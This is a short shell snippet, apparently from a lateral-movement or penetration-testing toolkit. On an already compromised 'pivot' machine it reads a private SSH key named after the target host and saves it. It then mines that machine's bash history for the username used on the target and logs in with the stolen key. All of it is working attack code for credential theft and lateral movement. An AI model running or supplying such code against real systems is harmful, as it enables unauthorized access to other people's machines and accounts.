# shellcheck shell=sh
on_pivot "cat .ssh/id_$HOST" > found_key
enter_with_key "$(on_pivot cat .bash_history | sed -n "s/.* \(.*\)@$HOST:/\1/p")" found_key
